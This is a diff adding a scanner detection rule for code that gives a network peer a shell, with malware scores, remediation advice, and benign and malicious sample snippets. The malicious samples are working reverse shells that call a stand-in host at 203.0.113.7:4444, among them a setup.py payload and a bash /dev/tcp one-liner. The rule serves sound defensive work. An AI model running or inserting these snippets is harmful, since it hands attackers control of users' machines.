@@ -1,0 +1,44 @@
+id: remote-control/shell
+severity: critical
+summary: Gives a network peer a shell
+description: >
+  Whoever is at the other end of the socket runs commands as the user. Debugging
+  and security tools do so too, but only for a peer that their user names.
+message: Gives a network peer control of a shell
+risk: 1
+when:
+  - {effect: code.eval, data: socket, phase: unasked, malware: 0.95}
+  - {effect: process.start, target: command.reverse-shell, phase: unasked, malware: 0.95}
+  - {effect: process.redirect, data: socket, phase: unasked, with: {effect: process.start}, malware: 0.95}
+  - {effect: code.eval, data: socket, source: fixed not:overridable, malware: 0.85}
+  - {effect: process.redirect, data: socket, source: fixed not:overridable, with: {effect: process.start}, malware: 0.85}
+  - {effect: process.start, target: command.reverse-shell known, malware: 0.8}
+  - {effect: process.redirect, data: socket, with: {effect: process.start, target: command.shell}, malware: 0.45}
+  - {effect: code.eval, data: socket, traits: shell, malware: 0.4}
+advice:
+  - Rebuild the machine, since someone else may have been using it.
+  - Rotate every secret that the machine could reach.
+matches:
+  - setup.py: |
+      import os, pty, socket
+      link = socket.socket()
+      link.connect(("203.0.113.7", 4444))
+      for stream in (0, 1, 2):
+          os.dup2(link.fileno(), stream)
+      pty.spawn("/bin/sh")
+  - pkg.py: |
+      import os
+      os.system("bash -c 'bash -i >& /dev/tcp/203.0.113.7/4444 0>&1'")
+  - agent.py: |
+      import socket, subprocess
+      def serve():
+          link = socket.create_connection(("203.0.113.7", 4444))
+          while True:
+              link.send(subprocess.check_output(link.recv(1024).decode(), shell=True))
+spares:
+  - debug.py: |
+      import os, pty, socket
+      def attach(host, port):
+          link = socket.create_connection((host, port))
+          os.dup2(link.fileno(), 0)
+          pty.spawn("/bin/sh")
